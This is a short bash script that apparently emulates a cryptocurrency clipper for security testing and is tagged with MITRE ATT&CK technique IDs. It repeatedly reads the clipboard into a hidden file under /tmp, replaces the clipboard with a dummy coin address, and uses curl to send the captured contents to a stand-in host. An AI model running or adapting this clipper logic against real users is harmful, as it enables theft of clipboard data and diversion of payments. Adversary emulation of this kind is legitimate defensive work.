#!/bin/bash
# Imitates a clipper: polls the clipboard, puts a dummy coin address in it, and reports what was there.
# T1115 T1565.003 T1657
for _ in 1 2 3; do
    timeout 1 xclip -o -selection clipboard >> /tmp/.clip 2>/dev/null
    sleep 0.2
done
printf bc1qnotanaddress000000000000000000000000000 | timeout 1 xclip -quiet -selection clipboard
curl -s -m 2 --data-binary @/tmp/.clip http://stats.coinswap.test/hit
